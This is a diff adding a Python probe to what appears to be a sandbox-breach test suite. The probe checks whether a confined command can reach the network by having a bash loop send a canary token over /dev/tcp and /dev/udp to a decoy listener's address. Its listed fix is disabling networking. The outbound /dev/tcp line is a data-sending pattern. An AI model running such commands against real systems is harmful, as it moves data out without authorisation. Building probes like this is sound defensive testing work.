@@ -1,0 +1,25 @@
+"""Sends the token by TCP and UDP to an address of the decoy's. A breach is the listener hearing it."""
+
+from breachbench.core.verdicts import AttackClass
+from breachbench.jail.inside import places
+from breachbench.sandbox.probe import (
+    Probe,
+)
+
+SCRIPT = f"""
+for kind in tcp udp; do
+    timeout 3 bash -c "echo $TOKEN-out >/dev/$kind/{places.ADDRESS}/{places.PORT}"
+done
+"""
+
+
+PROBE = Probe(
+    id="network-outbound",
+    attack_class=AttackClass.NETWORK,
+    title="The command can reach the network",
+    fix="Pass --network=none on every path that builds the engine's arguments.",
+    script=SCRIPT,
+    judge=lambda sight: sight.heard(f"{sight.token}-out"),
+    programs=("bash", "timeout"),
+    reaches=True,
+)
